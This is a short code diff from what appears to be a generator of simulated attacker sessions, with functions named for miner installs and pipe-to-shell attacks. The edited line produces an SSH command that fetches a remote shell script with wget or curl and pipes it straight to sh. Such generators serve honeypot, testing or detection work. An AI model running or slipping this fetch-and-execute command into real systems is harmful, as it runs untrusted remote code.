@@ -106,7 +106,7 @@ const installMiner: Family = (random) => {
 const pipeToShell: Family = (random) => {
   const url = `${server(random)}/${random.text(6, LETTERS)}.sh`;
   return script('ssh', [
-    { input: `cd /tmp; (wget -qO- ${url} || curl -s ${url}) | sh`, downloads: [url], fails: true },
+    { input: `cd /tmp; (wget -qO- ${url} || curl -s ${url}) | sh`, downloads: [url] },
   ]);
 };
 
